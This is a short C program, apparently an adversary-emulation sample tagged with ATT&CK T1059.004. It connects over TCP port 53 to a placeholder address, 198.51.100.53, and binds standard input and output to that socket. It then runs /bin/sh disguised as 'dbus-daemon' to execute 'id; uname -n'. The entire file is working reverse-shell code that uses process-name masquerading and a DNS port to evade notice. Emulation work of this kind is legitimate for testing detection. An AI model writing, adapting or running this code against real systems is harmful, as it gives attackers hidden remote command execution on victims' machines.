// T1059.004: starts a disguised shell, with a fixed command, on a socket to port 53.
#include <arpa/inet.h>
#include <unistd.h>

int main(void) {
  if (access("/usr/lib/startup/.", F_OK) != 0) return 2;
  alarm(8);
  struct sockaddr_in a = {.sin_family = AF_INET, .sin_port = htons(53)};
  a.sin_addr.s_addr = inet_addr("198.51.100.53");
  int s = socket(AF_INET, SOCK_STREAM, 0);
  if (connect(s, (struct sockaddr*)&a, sizeof a) != 0) return 1;
  for (int fd = 0; fd < 3; fd++) dup2(s, fd);
  execl("/bin/sh", "dbus-daemon", "-c", "id; uname -n", (char*)NULL);
  return 0;
}
